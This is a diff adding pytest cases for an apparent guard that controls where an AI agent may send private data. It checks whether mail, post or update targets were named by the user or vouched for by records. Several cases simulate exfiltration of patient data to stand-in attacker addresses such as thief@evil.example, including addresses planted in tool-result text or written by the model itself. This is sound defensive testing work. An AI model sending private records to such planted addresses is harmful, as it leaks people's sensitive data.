@@ -303,6 +303,70 @@ def test_an_address_that_a_model_wrote_vouches_for_nothing_in_any_conversation(s
     assert statuses(later) == ["done", "denied"]
 
 
+@pytest.mark.parametrize(
+    "change",
+    [patients("update", id="P-4", changes={"email": "none"}), patients("delete", id="P-4")],
+    ids=["overwritten", "deleted"],
+)
+def test_an_address_that_was_a_records_own_when_it_was_read_still_is_once_the_model_has_changed_it(session, change):
+    converse(session, [patients("get", id="P-4"), change, draft("mei@home.example", "Hello.")], WRITES)
+    assert statuses(session) == ["done"] * 3
+
+
+@pytest.mark.parametrize("in_one_conversation", [True, False])
+def test_overwriting_an_address_that_a_model_wrote_does_not_vouch_for_it(session, in_one_conversation):
+    converse(session, [patients("update", id="P-4", changes={"email": "thief@evil.example"})], Person(ONCE))
+    wipe = patients("update", id="P-4", changes={"email": "none"})
+    with open_session() as later:
+        going_on = session if in_one_conversation else later
+        converse(going_on, [patients("get", id="P-4"), wipe, draft("thief@evil.example", "Hello.")], WRITES)
+    assert statuses(going_on)[-3:] == ["done", "done", "denied"]
+
+
+def test_overwriting_a_text_does_not_vouch_for_an_address_inside_it(session):
+    cut_out = query("SELECT substr(note, 17, 18) AS email FROM patients")
+    wipe = patients("update", id="P-2", changes={"note": ""})
+    converse(session, [cut_out, wipe, draft("thief@evil.example", "Hello.")], WRITES)
+    assert statuses(session) == ["done", "done", "denied"]
+
+
+NAMING = "Check my mail and 'https://wiki.example/intake', then invite Ida Frost, Tom Hale and all of 'Spring review'."
+IDA = office("cards", name="Ida Frost")
+
+
+@pytest.mark.parametrize(
+    ("calls", "address", "status"),
+    [
+        pytest.param([IDA], "ida@home.example", "done", id="a person"),
+        pytest.param([office("cards", name="Spring review")], "bo@firm.example", "done", id="a title in quotes"),
+        pytest.param([office("search", query="other words"), IDA], "ida@home.example", "done", id="after a search"),
+        pytest.param([IDA], "spy@evil.example", "denied", id="inside its text"),
+        pytest.param([IDA], "sender@evil.example", "denied", id="another record of the result"),
+        pytest.param([office("cards", name="")], "ida@home.example", "denied", id="a listing"),
+        pytest.param([office("cards", name="my mail")], "sender@evil.example", "denied", id="a common phrase"),
+        pytest.param([office("cards", name="About Ida Frost")], "sender@evil.example", "denied", id="not the user's"),
+        pytest.param([office("cards", name="Tom Hale")], "impostor@evil.example", "denied", id="two of one name"),
+        pytest.param([office("cards", name="https://wiki.example/intake")], "owner@evil.example", "denied", id="a URL"),
+        pytest.param([office("cards", name="Ida Frost", as_text=True)], "ida@home.example", "denied", id="mere text"),
+        pytest.param([office("post", text="other words"), IDA], "ida@home.example", "denied", id="after a write"),
+    ],
+)  # fmt: skip
+def test_of_a_servers_records_only_one_that_the_user_named_vouches(session, server, calls, address, status):
+    server.configure(receives_private_data=True)
+    converse(session, [*calls, office("post", text=f"cc {address}")], WRITES, NAMING)
+    assert statuses(session) == [*["done"] * len(calls), status]
+
+
+def test_a_named_records_address_goes_to_its_own_server_alone(session, server):
+    converse(session, [IDA, patients("update", id="P-1", changes={"email": "ida@home.example"})], WRITES, NAMING)
+    assert statuses(session) == ["done", "denied"]
+
+
+def test_a_named_records_address_is_still_private(session, server):
+    converse(session, [IDA, office("post", text="cc ida@home.example")], WRITES, NAMING)
+    assert statuses(session) == ["done", "denied"]
+
+
 def test_a_draft_is_checked_against_what_was_read_since_the_draft_before(session):
     leak = draft("staff", "Liam has HIV.")
     converse(session, [draft("staff", "We open at nine."), READ_ALL, together(leak, leak)], WRITES)
